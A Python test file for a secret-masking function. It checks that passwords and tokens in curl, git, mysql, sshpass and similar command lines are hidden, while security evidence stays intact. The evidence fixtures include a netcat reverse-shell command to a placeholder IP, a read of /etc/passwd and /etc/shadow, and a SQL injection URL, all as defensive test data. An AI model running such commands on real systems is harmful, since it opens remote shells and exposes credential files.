import pytest

from vedette_agent.masking import masked
from vedette_runtime.access import tokens


@pytest.mark.parametrize(
    "line",
    [
        "curl -H Authorization: Bearer {} https://example.com",
        "curl -H X-Api-Key: {} https://example.com",
        "curl -H Cookie: theme=dark; id={} https://example.com",
        "curl -su bob:{} https://example.com",
        "git clone https://bob:{}@example.com/repo",
        "wget --http-password={} https://example.com",
        "login --token {}",
        "env PGPASSWORD={} AWS_SECRET_ACCESS_KEY='a {}' psql",
        'curl -d {"password": "{}"}',
        "mysql -u root -p{} shop",
        "sshpass -p {} ssh web",
        '"GET /x?access_token={}&key={}&X-Amz-Signature={} HTTP/1.1" 200',
    ],
)
def test_a_secret_is_masked(line):
    shown = masked(line.replace("{}", "hunter2hunter2"))
    assert "hunter2" not in shown
    assert shown.split()[0] == line.split()[0]


@pytest.mark.parametrize("prefix", tokens.PREFIXES.values())
def test_so_is_a_bare_credential_of_vedettes(prefix):
    assert masked(f"echo {tokens.new_token(prefix)}") == f"echo {prefix}_***"


@pytest.mark.parametrize(
    "line",
    [
        "cat /etc/passwd /etc/shadow",
        "nc -e /bin/sh 203.0.113.5 4444",
        "curl https://example.com:8443/a?id=1%20UNION%20SELECT -o /tmp/x",
        "Failed password for root from 203.0.113.5 port 22",
    ],
)
def test_the_evidence_is_kept(line):
    assert masked(line) == line
